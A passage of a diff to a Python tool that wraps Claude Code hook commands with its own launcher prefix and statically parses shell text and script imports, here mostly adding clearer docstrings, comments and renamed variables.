     worktree = config.partition("\tworktree = ")[2].partition("\n")[0]
     return real_path(join_path(repository, worktree))
@@ -1997,11 +2122,11 @@ def main_checkout(checkout: str) -> str:
 def in_main_checkout(path: str) -> str:
     """Map a real path inside a linked worktree to the same path in the main checkout."""
     checkout = git_checkout(path)
-    if not checkout or is_directory(f"{checkout}/.git"):  # a worktree's is a file
+    if not checkout or is_directory(f"{checkout}/.git"):  # a main checkout has a .git folder
         return path
     main = main_checkout(checkout)
     is_a_submodule = main == checkout
-    if is_a_submodule and checkout != "/":  # it may itself lie in a worktree
+    if is_a_submodule and checkout != "/":  # the submodule may itself be inside a worktree
         main = join_path(in_main_checkout(parent(checkout)).rstrip("/"), basename(checkout))
     return main + path.removeprefix(checkout)
 
@@ -2014,10 +2139,12 @@ def tag_of(folder: str) -> str:
 
 
 def session_location(start: str) -> Json:
-    """Return the fields of a log record that say where a session runs.
+    """Return the fields of a log record that say where a session runs, given its start folder.
 
-    `tag` is the project's, and `tree` the worktree's if it is in one. `away` says that the session
-    started off the main checkout's root, where other settings load.
+    tag     the project's tag, which all its worktrees share
+    tree    the worktree's own tag, or None in the main checkout
+    away    whether the session started outside the main checkout's root, so other settings load
+    folder  the path of the project's root, within the worktree if there is one
     """
     checkout = project_root(start)
     root = in_main_checkout(checkout)
@@ -2032,31 +2159,38 @@ def project_tag(start: str) -> str:
 # --- Forms ---
 # Wrapping a hook means putting PREFIX in front of its command. A `Form` hides that from the rest.
 
-# Other programs run these commands too. To PowerShell a line that starts like this is a comment;
-# sh reads an empty substitution and goes on. zsh has no `command .`.
+# The prefix sources hooktool's launcher, and must be harmless in any shell that runs the command:
+#   ` #`;              a comment to the end of the line in PowerShell; an empty substitution in sh
+#   test ! -r FILE     do nothing if hooktool is not installed
+#   test $ZSH_VERSION  do nothing in zsh, which has no `command .`
+#   command . FILE     source the launcher; `command` keeps a failure from ending the shell
 SH_ONLY = "` #`; "
 PREFIX = SH_ONLY + (
     "test ! -r ~/.claude/hooktool/run || test $ZSH_VERSION || command . ~/.claude/hooktool/run\n"
 )
-OLD_PREFIX = "test ! -r ~/.claude/hooktool/run || command . ~/.claude/hooktool/run; "  # of 0.1.0
+OLD_PREFIX = "test ! -r ~/.claude/hooktool/run || command . ~/.claude/hooktool/run; "  # v0.1.0
 
 
 class Form:
-    """How a handler is started, and whether it is wrapped. Nothing else knows the prefix."""
+    """A handler's command, split into hooktool's prefix (if wrapped) and the user's own command.
 
-    obstacle = ""  # why this form cannot be wrapped, if it cannot
+    A form without a prefix is "bare". No other code knows the text of the prefix.
+    """
+
+    obstacle = ""  # why this form cannot be wrapped; "" if it can be
 
     def __init__(self, text: str, front: str = "") -> None:
         self.text = text  # the command as it is registered, with any prefix
-        self.prefix = front  # the part of that which is ours
+        self.prefix = front  # hooktool's prefix, or "" if the command is bare
         self.command = text[len(front) :]
         self.is_wrapped = bool(front)
+        # JSON can hold a lone surrogate, which cannot be encoded for a shell, so it is replaced.
         self.shell_text = self.command.encode(errors="replace").decode()
 
     def argv(self, placeholders: Mapping[str, str]) -> list[str]:
-        """Return what the client starts, given the values of its ${...} placeholders."""
+        """Return the argv that Claude Code runs, given the values of the ${...} placeholders."""
         text = self.prefix + self.shell_text
-        for name in placeholders.keys() - {"CLAUDE_PROJECT_DIR"}:  # the shell expands that one
+        for name in placeholders.keys() - {"CLAUDE_PROJECT_DIR"}:  # left for the shell to expand
             text = text.replace(f"${{{name}}}", placeholders[name])
         return ["/bin/sh", "-c", text]
 
@@ -2069,25 +2203,27 @@ class Form:
         return other.with_command(self.command)
 
     def with_command(self, command: str) -> Form:
+        """Return a form with this form's prefix and the given command."""
         return ShellForm(self.prefix + command)
 
     def twin_texts(self) -> list[str]:
-        """List the texts of this command that a copy may have, with no prefix or an older one."""
+        """List the texts that a duplicate of this hook may have: bare, or with the old prefix."""
         if self.prefix == PREFIX:
             return [self.command, OLD_PREFIX + self.command]
         return [self.command]
 
 
 class ShellForm(Form):
-    """Text for `sh -c`."""
+    """A command that is run with `sh -c`. Any number of leading prefixes is recognised."""
 
     def __init__(self, text: str) -> None:
-        at = 0
-        while text.startswith((PREFIX, OLD_PREFIX), at):
-            at += len(PREFIX if text.startswith(PREFIX, at) else OLD_PREFIX)
-        super().__init__(text, text[:at])
+        prefix_end = 0
+        while text.startswith((PREFIX, OLD_PREFIX), prefix_end):
+            prefix_end += len(PREFIX if text.startswith(PREFIX, prefix_end) else OLD_PREFIX)
+        super().__init__(text, text[:prefix_end])
 
 
+# Empty commands that serve as examples, as in `form.with_prefix_of(BARE)`.
 WRAPPED, BARE = ShellForm(PREFIX), ShellForm("")
 
 
@@ -2095,18 +2231,18 @@ WRAPPED, BARE = ShellForm(PREFIX), ShellForm("")
 # Splits shell text into words and expands known variables, without running anything.
 
 UNKNOWN = "\0"  # stands for an expansion whose value cannot be known without running something
-ORDINARY = NAME_CHARACTERS + "/.-"
+ORDINARY = NAME_CHARACTERS + "/.-"  # characters with no special meaning, which are read in bulk
 OPERATORS = ";&|()<>\n"
 WORD_ENDS = " \t" + OPERATORS
 ORDINARY_IN_QUOTES = ORDINARY + WORD_ENDS + ":,*=^+'"
 
-# A key that no real variable can have. Among the variables, it says that all others are unset, so
-# that `${NAME:-default}` stands for its default.
+# A marker key for a dict of variables; no real variable can have this name. It means that the dict
+# is complete, so a missing NAME is unset and `${NAME:-default}` expands to the default.
 ALL_KNOWN = ":-"
 
 
 class VariableUse:
-    """A plain $NAME, and where it lies."""
+    """One use of $NAME or ${NAME}, with its offsets in the shell text."""
 
     def __init__(self, name: str, is_quoted: bool, start: int, end: int) -> None:
         self.name = name
@@ -2116,7 +2252,11 @@ class VariableUse:
 
 
 class Word:
-    """One shell word or operator, expanded as far as `variables` allow."""
+    """One shell word or operator, which the constructor parses from `source` at `start`.
+
+    `value` is the word without quotes and with `variables` expanded. UNKNOWN replaces any part that
+    cannot be determined. `end` is the read position while parsing, and the word's end afterwards.
+    """
 
     def __init__(self, source: str, start: int, variables: Mapping[str, str]) -> None:
         self.source = source
@@ -2125,7 +2265,7 @@ class Word:
         self.uses: list[VariableUse] = []
         self.nested: list[str] = []  # the text of each command substitution
         self.is_operator = self.has_quotes = self.in_quotes = False
-        self.has_stray_quote = False  # as in 'it's', where the rest was meant as text
+        self.has_stray_quote = False  # a quote closes in mid-word, probably by mistake: 'it's'
         if source.startswith(("((", "<(", ">("), start):  # arithmetic, or a process substitution
             self.end = bracket_end(source, source.index("(", start))
             self.value = UNKNOWN
@@ -2136,7 +2276,7 @@ class Word:
         else:
             self.value = "".join(self.pieces())
         name, equals, _ = self.value.partition("=")
-        self.assigns = name if equals and name.isidentifier() else ""
+        self.assigns = name if equals and name.isidentifier() else ""  # the NAME of NAME=value
 
     def ahead(self) -> str:
         """Return the next character, or "" at the end."""
@@ -2150,7 +2290,7 @@ class Word:
         self.end = min(self.end, len(self.source))
 
     def piece(self, character: str) -> str:
-        """Read the part that begins with the character just taken, and return its value."""
+        """Parse the part that starts with `character`, just consumed, and return its value."""
         if character == '"':
             self.in_quotes = not self.in_quotes
             self.note_quote()
@@ -2158,7 +2298,7 @@ class Word:
         if character == "\\" and (not self.in_quotes or self.ahead() in '$`"\\\n'):
             escaped = self.ahead()
             self.end += 1
-            return escaped.strip("\n")
+            return escaped.strip("\n")  # backslash-newline only continues the line
         if character == "`":
             self.nested.append(self.read_up_to("`"))
             return UNKNOWN
@@ -2180,11 +2320,12 @@ class Word:
         if character == "=" and self.ahead() == "(":  # an array
             self.end = bracket_end(self.source, self.end)
             return f"={UNKNOWN}"
+        # A tilde expands at the start of a word, or after the = of an assignment.
         if character == "~" and (self.end - 1 == self.start or self.source[self.end - 2] == "="):
             if self.ahead() == "/":
                 return self.variables.get("HOME", UNKNOWN)
             return UNKNOWN
-        return UNKNOWN if character in "*?" else character
+        return UNKNOWN if character in "*?" else character  # globs are not expanded
 
     def read_up_to(self, closer: str) -> str:
         """Move past the next `closer`, and return the text before it."""
@@ -2193,6 +2334,7 @@ class Word:
         return self.source[start : self.end - 1]
 
     def note_quote(self) -> None:
+        """Record the quote just read. A closing quote right before a letter or digit is stray."""
         self.has_quotes = True
         if not self.in_quotes and self.ahead().isalnum():
             self.has_stray_quote = True
@@ -2204,16 +2346,19 @@ class Word:
             self.end = bracket_end(self.source, start)
         else:
             self.end = skip_over(self.source, start, NAME_CHARACTERS)
-        text = self.source[start : self.end].removeprefix("{").removesuffix("}")
-        if text.isidentifier():
-            self.uses.append(VariableUse(text, self.in_quotes, start - 1, self.end))
-        elif text.startswith("(") and not text.startswith("(("):
-            self.nested.append(text[1:-1])
-        return expansion_value(text, self.variables)
+        expression = self.source[start : self.end].removeprefix("{").removesuffix("}")
+        if expression.isidentifier():
+            self.uses.append(VariableUse(expression, self.in_quotes, start - 1, self.end))
+        elif expression.startswith("(") and not expression.startswith("(("):  # $(command)
+            self.nested.append(expression[1:-1])
+        return expansion_value(expression, self.variables)
 
 
 def expansion_value(text: str, variables: Mapping[str, str]) -> str:
-    """Return the value of ${text}: NAME, NAME:-default or NAME:+"$NAME"/. Others are UNKNOWN."""
+    """Return the value of ${text}, or UNKNOWN.
+
+    The supported forms of `text` are NAME, NAME:-default and NAME:+"$NAME"/.
+    """
     name, _, modifier = text.partition(":")
     value = variables.get(name, UNKNOWN)
     if modifier.startswith("-"):
@@ -2227,24 +2372,25 @@ def expansion_value(text: str, variables: Mapping[str, str]) -> str:
 
 
 def bracket_end(text: str, at: int) -> int:
-    """Return the end of the bracket that opens at `at`, past any quotes and brackets inside it."""
-    awaited = [closer_of(text, at, "")]  # what closes each open bracket or quote, innermost last
-    while awaited and (at := at + 1) < len(text):
-        if text[at] == awaited[-1]:
-            awaited.pop()
-        elif awaited[-1] == "'":  # nothing is special in single quotes
+    """Return the index just past the bracket that closes the one at `at`, allowing for nesting."""
+    closers = [closer_of(text, at, "")]  # what closes each open bracket or quote, innermost last
+    while closers and (at := at + 1) < len(text):
+        if text[at] == closers[-1]:
+            closers.pop()
+        elif closers[-1] == "'":  # nothing is special in single quotes
             continue
         elif text[at] == "\\":
             at += 1
-        elif text[at] in "({'\"" and (closer := closer_of(text, at, awaited[-1])):
-            awaited.append(closer)
+        elif text[at] in "({'\"" and (closer := closer_of(text, at, closers[-1])):
+            closers.append(closer)
     return min(at + 1, len(text))
 
 
 def closer_of(text: str, at: int, awaited: str) -> str:
-    """Return the character that ends the bracket or quote at `at`, or "" if it opens nothing.
+    """Return the character that closes the bracket or quote at `at`, or "" if it opens nothing.
 
-    `awaited` ends the one around it. Inside double quotes, only `$(` and `${` open anything.
+    `awaited` is the closer of the enclosing bracket or quote. Inside double quotes, only `$(` and
+    `${` open anything.
     """
     closer = {"(": ")", "{": "}"}.get(text[at], text[at])
     if awaited == '"' and not (closer in ")}" and text[at - 1] == "$"):
@@ -2253,6 +2399,7 @@ def closer_of(text: str, at: int, awaited: str) -> str:
 
 
 def here_document_end(text: str, at: int, delimiter: str) -> int:
+    """Return the index just past the delimiter line of the here-document that starts at `at`."""
     line = None
     while line != delimiter and at < len(text):
         start = at
@@ -2263,39 +2410,42 @@ def here_document_end(text: str, at: int, delimiter: str) -> int:
 
 def delimiter_after(words: list[Word]) -> str:
     """Return "EOF" if the words end in `<<EOF`, `<<-EOF` or `<<- EOF`, and otherwise ""."""
-    before = [word.value for word in words[-3:-1]]
-    if before[-1:] == ["<<"] or before == ["<<", "-"]:
+    preceding = [word.value for word in words[-3:-1]]
+    if preceding[-1:] == ["<<"] or preceding == ["<<", "-"]:
         return words[-1].value.removeprefix("-")
     return ""
 
 
 def shell_words(text: str, known: Mapping[str, str]) -> list[Word]:
-    """Split shell text into words, without comments and the bodies of here-documents."""
+    """Split shell text into words and operators, skipping comments and here-document bodies.
+
+    `known` gives the values of variables at the start. Assignments in the text add to a copy.
+    """
     variables = dict(known)
     words: list[Word] = []
-    delimiter = ""
-    at = 0
-    while (at := skip_over(text, at, " \t")) < len(text):
-        if text.startswith("\\\n", at):
-            at += 2
+    delimiter = ""  # of a here-document whose body starts on the next line
+    offset = 0
+    while (offset := skip_over(text, offset, " \t")) < len(text):
+        if text.startswith("\\\n", offset):
+            offset += 2
             continue
-        if text[at] == "#":
-            line_end = text.find("\n", at)
-            at = line_end if line_end >= 0 else len(text)
+        if text[offset] == "#":
+            line_end = text.find("\n", offset)
+            offset = line_end if line_end >= 0 else len(text)
             continue
-        words.append(word := Word(text, at, variables))
+        words.append(word := Word(text, offset, variables))
         if delimiter and word.value == "\n":
             word.end = here_document_end(text, word.end, delimiter)
             delimiter = ""
         delimiter = delimiter_after(words) or delimiter
         assign(word, variables)
-        at = word.end
+        offset = word.end
     return words
 
 
 def assign(word: Word, variables: dict[str, str]) -> None:
-    """If the word is NAME=value, note that among the variables."""
-    if word.assigns in variables:  # after a second assignment, the value depends on the path taken
+    """If the word is NAME=value, store the value in `variables`."""
+    if word.assigns in variables:  # reassigned: the value may depend on which branch runs
         variables[word.assigns] = UNKNOWN
     elif word.assigns:
         variables[word.assigns] = word.value.partition("=")[2][:4096]
@@ -2306,9 +2456,11 @@ def assign(word: Word, variables: dict[str, str]) -> None:
 
 SCRIPT_SUFFIXES = tuple(".sh .bash .zsh .py .js .mjs .cjs .ts .mts .rb .pl .php .go".split())
 INTERPRETERS = (*SHELLS, ".", "source", "python", "node", "ruby", "perl", "php")
+# Tools that run a script after optional subcommands, as in `uv run hook.py`.
 RUNNERS = ("uv", "bun", "deno", "npx", "bunx", "tsx", "ts-node", "go", "poetry", "pipenv")
+# Common programs: their names are safe to log, and their files are not read as hook code.
 WELL_KNOWN = (*INTERPRETERS, *RUNNERS, *"jq yq git make npm pnpm yarn cargo curl grep".split())
-INLINE_LETTERS = {  # the options that say that the program's text is not in a file
+INLINE_LETTERS = {  # the short options, such as -c, with which a program runs no script file
     **dict.fromkeys(SHELLS, "cs"),
     "python": "cm",
     "uv": "cm",
@@ -2320,6 +2472,7 @@ INLINE_LETTERS = {  # the options that say that the program's text is not in a f
 }
 OPTIONS_WITH_VALUE = """-X -W -r -p --require --import --loader --env-file --with --python --group
     --extra --project --directory --cwd --config""".split()
+# Keywords and programs that come before the real program of a step.
 LEAD_INS = "if then else elif do while until ! { exec env time nohup export".split()
 TESTS = ("test", "[", "[[")
 
@@ -2329,7 +2482,12 @@ BUILTINS = """: . [ [[ } break case cd command continue done echo esac eval exit
 
 
 class ShellCommand:
-    """One step of a command line: its program, any script that it runs, and the next operator."""
+    """One step of a command line: a program with its arguments.
+
+    In `env A=1 python3 -u lint.py && ...`, `lead_in` is `env A=1`, `program` is `python3`, `script`
+    is `lint.py`, and `then` is the operator `&&`. A script that is run directly is both `program`
+    and `script`.
+    """
 
     def __init__(self, lead_in: list[Word], words: list[Word], then: str) -> None:
         self.lead_in = lead_in  # keywords, assignments, and programs such as `env`
@@ -2337,7 +2495,7 @@ class ShellCommand:
         self.then = then
         self.text = self.program.source[self.program.start : words[-1].end]
         self.name = basename(self.program.value)
-        self.kind = self.name.rstrip("0123456789.") or self.name  # python3.12 is a python
+        self.kind = self.name.rstrip("0123456789.") or self.name  # "python3.12" gives "python"
         self.is_sourcing = self.name in (".", "source")
         self.script: Word | None = None
         if self.kind in INTERPRETERS or self.kind in RUNNERS:
@@ -2354,24 +2512,34 @@ class ShellCommand:
 
     @property
     def starts_elsewhere(self) -> bool:
+        """Whether the program runs in another working directory, as after `env -C DIR`."""
         return any(word.value.startswith(("-C", "--chdir")) for word in self.lead_in)
 
     def script_argument(self) -> Word | None:
-        """Return the first argument that is not an option or an option's value, if it is a file."""
+        """Return the argument that names the script of an interpreter or runner, or None.
+
+        The only candidate is the first argument that is not an option, an option's value, or a word
+        such as the `run` of `uv run`.
+        """
         is_option_value = False
         may_be_option_value = False  # as in `--unknown-option THIS`
         for word in self.args:
-            text = word.value
-            if self.is_inline(text):
+            argument = word.value
+            if self.is_inline(argument):
                 return None
-            is_a_runners_word = text in ("run", "python3", "python", *RUNNERS)
-            if not (is_option_value or text.startswith("-") or is_a_runners_word):
-                return word if self.is_script(text, may_be_option_value) else None
+            is_runner_word = argument in ("run", "python3", "python", *RUNNERS)
+            if not (is_option_value or argument.startswith("-") or is_runner_word):
+                return word if self.is_script(argument, may_be_option_value) else None
             may_be_option_value = not is_option_value
-            is_option_value = self.takes_value(text)
+            is_option_value = self.takes_value(argument)
         return None
 
     def is_script(self, text: str, may_be_option_value: bool) -> bool:
+        """Whether this argument names a script file.
+
+        Without a known suffix, it counts only for an interpreter. If it may be the value of an
+        unknown option, it must also contain a slash.
+        """
         if "://" in text:
             return False
         if text.endswith(SCRIPT_SUFFIXES):
@@ -2379,6 +2547,7 @@ class ShellCommand:
         return self.kind in INTERPRETERS and ("/" in text or not may_be_option_value)
 
     def takes_value(self, option: str) -> bool:
+        """Whether the next argument is this option's value, as in `bash -eo pipefail`."""
         if self.kind in SHELLS and option.startswith("-") and option.endswith(("o", "O")):
             return True
         return option in OPTIONS_WITH_VALUE
@@ -2395,7 +2564,10 @@ class ShellCommand:
         return any(letter in letters for letter in INLINE_LETTERS.get(self.kind, ""))
 
     def public_name(self, word: Word | None) -> str:
-        """Return the file name of the program or script, or "" if it may be a piece of a secret."""
+        """Return the file name of the program or script if it is safe to log, or else "".
+
+        A misparsed command can make part of a secret look like a program's name.
+        """
         if word is None or UNKNOWN in basename(word.value):
             return ""
         name = basename(word.value)
@@ -2407,7 +2579,7 @@ class ShellCommand:
 
     def may_be_a_value(self) -> bool:
         """Whether the "program" is the rest of an unquoted value, as in `AUTH=Bearer TOKEN`."""
-        before = self.program.source[: self.program.start][-2:]
+        before = self.program.source[: self.program.start][-2:]  # the two preceding characters
         if before[1:] in ("&", ";", "|") and before[0] not in WORD_ENDS:  # as in `KEY=abc&def`
             return True
         if not self.lead_in:
@@ -2417,7 +2589,7 @@ class ShellCommand:
 
 
 def is_readable_name(path: str) -> bool:
-    """Whether this reads as a path or a name that a person gave, and not as a token."""
+    """Whether this looks like a path or a name chosen by a person, rather than a secret token."""
     if path.startswith((UNKNOWN, "/", ".")) and "/" in path:
         return True
     name = basename(path)
@@ -2431,7 +2603,7 @@ def is_lead_in(text: str) -> bool:
 
 
 class CommandReader:
-    """Gathers words into steps."""
+    """Groups shell words into steps: `add` each word, call `end`, and read `steps`."""
 
     def __init__(self) -> None:
         self.steps: list[ShellCommand] = []
@@ -2442,8 +2614,9 @@ class CommandReader:
         self.in_case = False
 
     def add(self, word: Word) -> None:
+        """Add the next word or operator to the current step, or end the step."""
         self.in_case = self.in_case or word.value == "case"
-        if self.is_in_test() and word.value != ";":  # its operators are its own
+        if self.is_in_test() and word.value != ";":  # in [[ ]], && and < are plain arguments
             self.words.append(word)
         elif word.is_operator and ("<" in word.value or ">" in word.value):
             self.redirect(word)
@@ -2455,6 +2628,7 @@ class CommandReader:
             self.add_plain(word)
 
     def is_in_test(self) -> bool:
+        """Whether the current step is a `[[ ... ]]` test that has not been closed yet."""
         return bool(self.words) and self.words[0].value == "[[" and self.words[-1].value != "]]"
 
     def redirect(self, operator: Word) -> None:
@@ -2464,7 +2638,7 @@ class CommandReader:
             self.words.pop()
 
     def add_plain(self, word: Word) -> None:
-        """Add a word that is no operator. Those before the program are its lead-in."""
+        """Add a word that is not an operator. Words before the program go to the lead-in."""
         if self.words and self.words[0].value == "timeout" and word.value[:1].isdigit():
             self.lead_in += [*self.words, word]  # `timeout 5 PROGRAM`
             self.words = []
@@ -2475,7 +2649,7 @@ class CommandReader:
             self.awaits_operand = word.value in ("-u", "-C")  # `env -u NAME`, `env -C DIR`
 
     def end(self, operator: str) -> None:
-        """Finish the step at this operator. A pattern of a `case`, as in `a|b)`, is no step."""
+        """Finish the current step at this operator. A `case` pattern, as in `a|b)`, is dropped."""
         is_pattern = self.in_case and len(self.words) == 1 and operator in ("|", ")")
         if self.words and not is_pattern:
             self.steps.append(ShellCommand(self.lead_in, self.words, operator))
@@ -2495,18 +2669,21 @@ def commands_in(words: list[Word]) -> list[ShellCommand]:
 def every_command(
     text: str, known: Mapping[str, str] | None = None, depth: int = 5
 ) -> Iterator[ShellCommand]:
-    """Yield the commands in shell text, and in its command substitutions."""
+    """Yield the steps in shell text, and in command substitutions nested up to `depth` deep."""
     words = shell_words(text, known or {})
     yield from commands_in(words)
     if not depth:
         return
     for word in words:
-        for inner in word.nested:
-            yield from every_command(inner, known, depth - 1)
+        for substitution in word.nested:
+            yield from every_command(substitution, known, depth - 1)
 
 
 def words_before_stray_quote(words: list[Word]) -> list[Word]:
-    """Drop the words after a quoting slip, where the shell takes text for commands."""
+    """Return the words up to and including the first with a stray quote, as in 'it's late'.
+
+    After such a quote, text that was meant to be quoted would be parsed as commands.
+    """
     for index, word in enumerate(words):
         if word.has_stray_quote:
             return words[: index + 1]
@@ -2514,7 +2691,10 @@ def words_before_stray_quote(words: list[Word]) -> list[Word]:
 
 
 def hook_name(command: str) -> str:
-    """Name a hook by its script, or else its program. An argument could be a secret."""
+    """Return a hook's display name: the file name of its script, or else of its program.
+
+    Other arguments are never used, since they could be secrets.
+    """
     words = shell_words(command[:PAYLOAD_HEAD], {})
     steps = commands_in(words_before_stray_quote(words))
     external = [step for step in steps if step.name not in BUILTINS]
@@ -2530,13 +2710,16 @@ def hook_name(command: str) -> str:
 
 
 # --- Imports ---
-# A path that a script computes is not evaluated. Its strings are listed as pieces, and `HookFiles`
-# finds out which of them lead somewhere. `join(__dirname, "lib", name)` gives OWN_FOLDER and "lib".
+# A path that a script computes is not evaluated. Instead its string literals are collected, as
+# "pieces", and `HookFiles` checks which of them name real files or folders. For example, the pieces
+# of `join(__dirname, "lib", name)` are OWN_FOLDER and "lib".
 
+# An import at the start of a line, or after `;`, `:`, a quote or a BOM. Group 1 is the package
+# after `from`, if any. Group 2 is the list of imported names, with or without parentheses.
 PYTHON_IMPORT = r"""(?mx) (?: ^ | [;:"'\ufeff] ) [ \t]*
     (?: from [ \t]+ ([\w.]+) [ \t]+ )? import [ \t]* ( \( [^()]* \) | [ \t] [\w., \t*]+ )"""
 
-# Each of these ends where an expression begins.
+# Each of these patterns ends just before the expression that gives the path, module or value.
 LOADS_A_PATH = r"""(?mx) \b (?: from | import ) \s* (?= ["'] [\w@~./-]+ ["'] )    # JavaScript
     | \b (?: require | require\.resolve | require_once | import ) \(
     | \b (?: run_path | spec_from_file_location | SourceFileLoader ) \(          # Python
@@ -2545,23 +2728,27 @@ LOADS_A_PATH = r"""(?mx) \b (?: from | import ) \s* (?= ["'] [\w@~./-]+ ["'] )  
 LOADS_A_MODULE = r"\b(?:import_module|__import__|run_module)\("
 ADDS_A_FOLDER = r"\b(?:sys\.path|addsitedir|module\.paths)\b(?:\[.{0,9}?\])?"
 STARTS_A_PROGRAM = r"\b(?:run|call|check_\w+|[Pp]open|system|(?:exec|spawn)(?:File)?(?:Sync)?)\("
-GIVES_A_VALUE = (  # the group is the name that gets it
-    r"\b(\w+)(?:: ?[\w.\[\]]{1,40})? ?=(?![=>]|\s*require\()\s*",
-    r"\b(\w+) (?:in|of) ",
-    r"(?s)\b(?:def|function) (\w+)\(.{0,400}?\breturn ",
+GIVES_A_VALUE = (  # group 1 is the name of the variable or function
+    r"\b(\w+)(?:: ?[\w.\[\]]{1,40})? ?=(?![=>]|\s*require\()\s*",  # name = or name: type =
+    r"\b(\w+) (?:in|of) ",  # a loop variable
+    r"(?s)\b(?:def|function) (\w+)\(.{0,400}?\breturn ",  # a function's first return
 )
 
+# One token: a string literal, a word, a comment, a line continuation, or any single character.
 EXPRESSION_TOKEN = r"""(?x) "(?:\\.|[^"\\\n])*" | '(?:\\.|[^'\\\n])*' | `[^`]*`
     | \w+
     | (?: \# | //[ ] ) .*                      # a comment
     | [+/?|,\\] [ \r]* \n | \n \s* [+?|:.]     # a line break within an expression
     | \S | \n"""
-INTERPOLATION = r"(\$?\{[^{}]*\}|\$\w+|%s)"
+INTERPOLATION = r"(\$?\{[^{}]*\}|\$\w+|%s)"  # in a string: {x}, ${x}, $x or %s
 LONGEST_EXPRESSION = 2000  # characters
+# Limits on PathReader's work: expressions per pattern, variables followed per expression, values
+# per variable, and pieces per expression.
 MOST_EXPRESSIONS, MOST_VARIABLES, MOST_VALUES, MOST_PIECES = 200, 24, 8, 48
 
+# Special pieces: the folder of the script itself, and any file of a folder that the script lists.
 OWN_FOLDER, ANY_FILE = "<own folder>", "*"
-MEANINGFUL_NAMES = {  # the piece that each stands for
+MEANINGFUL_NAMES = {  # identifiers that stand for a piece; `meta` is from `import.meta`
     **dict.fromkeys("__file__ __dirname __filename __dir__ __DIR__ meta".split(), OWN_FOLDER),
     **dict.fromkeys("glob iterdir iter_modules listdir readdir readdirSync".split(), ANY_FILE),
     **dict.fromkeys("home homedir HOME".split(), "~"),
@@ -2569,11 +2756,14 @@ MEANINGFUL_NAMES = {  # the piece that each stands for
 
 
 def module_files(modules: Iterable[str]) -> list[str]:
-    """List the files that may hold these Python modules: `a.b` gives a/b.py, and so on."""
+    """List the relative paths that importing or running these Python modules may load.
+
+    `a.b` gives ./a/__init__.py, ./a/b/__init__.py, ./a/b.py and ./a/b/__main__.py.
+    """
     files = []
     for module in modules:
-        dots = len(module) - len(module.lstrip("."))
-        path = "../" * (dots - 1) or "./"
+        leading_dots = len(module) - len(module.lstrip("."))
+        path = "../" * (leading_dots - 1) or "./"
         for name in filter(None, module.split(".")):
             path += f"{name}/"
             files.append(f"{path}__init__.py")
@@ -2587,17 +2777,20 @@ def python_imports(code: str) -> list[str]:
 
     modules = []
     code = re.sub(r"\\\r?\n| #.*| as \w+", " ", code)  # joins lines; drops comments and aliases
-    for package, listed in re.findall(PYTHON_IMPORT, code):
-        names = re.findall(r"\w[\w.]*", listed)
+    for package, imported_names in re.findall(PYTHON_IMPORT, code):
+        names = re.findall(r"\w[\w.]*", imported_names)
         if package:
-            joint = "" if package.endswith(".") else "."
-            names = [package, *(package + joint + name for name in names)]
+            separator = "" if package.endswith(".") else "."
+            names = [package, *(package + separator + name for name in names)]
         modules += names
     return list(dict.fromkeys(modules))
 
 
 class PathReader:
-    """Finds the pieces of the paths in a script, through any variables."""
+    """Extracts the pieces of path expressions from a script's code, following its variables.
+
+    Given `LIB = "lib"`, the expression `join(LIB, "a.js")` has the pieces "lib" and "a.js".
+    """
 
     def __init__(self, code: str) -> None:
         import re
@@ -2605,19 +2798,19 @@ class PathReader:
         self.code = code
         self.find_all = re.finditer
         self.split = re.split
-        self.value_starts: dict[str, list[int]] | None = None
+        self.value_starts: dict[str, list[int]] | None = None  # the cache of `values_of`
 
     def paths_after(self, pattern: str) -> list[list[str]]:
         """List the pieces of each expression that follows a match of the pattern."""
-        expressions: dict[tuple[str, ...], None] = {}
-        for found in self.find_all(pattern, self.code):
-            expressions[tuple(self.expression_at(found.end()))] = None
+        expressions: dict[tuple[str, ...], None] = {}  # an ordered set of token sequences
+        for match in self.find_all(pattern, self.code):
+            expressions[tuple(self.expression_at(match.end()))] = None
             if len(expressions) == MOST_EXPRESSIONS:
                 break
         return [list(self.pieces(tokens, set()))[:MOST_PIECES] for tokens in expressions]
 
     def tokens(self, text: str) -> Iterator[str]:
-        return (found[0] for found in self.find_all(EXPRESSION_TOKEN, text))
+        return (match[0] for match in self.find_all(EXPRESSION_TOKEN, text))
 
     def expression_at(self, start: int) -> Iterator[str]:
         """Yield the tokens of a call's arguments, or else of the rest of a statement."""
@@ -2634,7 +2827,10 @@ class PathReader:
             yield token
 
     def pieces(self, tokens: Iterable[str], followed: set[str]) -> Iterator[str]:
-        """Yield an expression's strings. Each variable is followed to its values, once."""
+        """Yield the pieces of an expression, replacing each variable by the pieces of its values.
+
+        `followed` collects the variables already expanded, so that none is expanded twice.
+        """
         for token in tokens:
             if token[0] in "\"'`":
                 yield from self.string_pieces(token[1:-1], followed)
@@ -2646,7 +2842,7 @@ class PathReader:
                     yield from self.pieces(self.expression_at(start), followed)
 
     def string_pieces(self, string: str, followed: set[str]) -> Iterator[str]:
-        """Yield the parts of a string such as "{ROOT}/lib", with the pieces of each `{...}`."""
+        """Yield the pieces of a string such as "{ROOT}/lib": those of ROOT, then "/lib"."""
         for part in filter(None, self.split(INTERPOLATION, string)):
             if part.startswith(("$", "{", "%s")):
                 yield from self.pieces(self.tokens(part), followed)
@@ -2654,12 +2850,12 @@ class PathReader:
                 yield part
 
     def values_of(self, name: str) -> list[int]:
-        """List where each value of a variable, or each result of a function, begins."""
+        """List the offsets of the expressions that are assigned to `name`, or returned by it."""
         if self.value_starts is None:
             self.value_starts = {}
             for pattern in GIVES_A_VALUE:
-                for found in self.find_all(pattern, self.code):
-                    self.value_starts.setdefault(found[1], []).append(found.end())
+                for match in self.find_all(pattern, self.code):
+                    self.value_starts.setdefault(match[1], []).append(match.end())
         return self.value_starts.get(name, [])
 
 
@@ -2675,12 +2871,13 @@ def loadable_names(path: str, suffix: str) -> list[str]:
 # Starting from a command, follows every script that it runs, sources or imports.
 
 MAX_HOOK_FILES, MAX_HOOK_TEXT = 100, 1 << 20
-MOST_FOLDERS_ALONG = 40
+MOST_FOLDERS_ALONG = 40  # the most folders that `folders_along` returns
 SEARCH_PATH_VARIABLES = ("PYTHONPATH", "NODE_PATH")
 PACKAGE_FOLDERS = ("/node_modules/", "/site-packages/", "/shims/")
 SYSTEM_FOLDERS = ("/bin/", "/sbin/", "/usr/bin/", "/usr/sbin/", "/dev/", "/proc/", "/sys/")
+# Programs that run another command, given among their arguments.
 LAUNCHERS = "command sudo xargs flock nice stdbuf setsid caffeinate direnv mise".split()
-TASK_FILES = {
+TASK_FILES = {  # each task runner, with the file that defines its tasks
     "make": "Makefile",
     "just": "justfile",
     **dict.fromkeys(("npm", "pnpm", "yarn"), "package.json"),
